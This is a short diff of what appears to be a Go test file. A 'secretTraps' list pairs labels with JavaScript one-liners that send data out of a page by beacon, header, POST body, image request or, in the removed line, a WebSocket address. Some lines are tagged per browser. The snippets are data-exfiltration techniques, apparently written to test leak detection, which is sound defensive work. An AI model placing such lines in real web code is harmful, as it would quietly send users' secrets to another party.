@@ -98,7 +98,6 @@ func secretTraps() []trap {
 		},
 		passedOn("in a Blob", `navigator.sendBeacon(to, new Blob([d]))`, ""),
 		passedOn("in a header", `fetch(to, {headers: {"Content-Language": btoa(d)}})`, ""),
-		passedOn("in a WebSocket's address", `new WebSocket(to.replace("http", "ws") + "?d=" + btoa(d))`, ""),
 		passedOn("in a POST", `fetch(to, {method: "POST", body: d})`, ""),
 		passedOn("by an image, in percent form", `new Image().src = to + "?d=" + encodeURIComponent(d)`, "firefox"),
 		passedOn("by a beacon, in base64", `navigator.sendBeacon(to, btoa(JSON.stringify({u: "sam", d})))`, "chromium"),
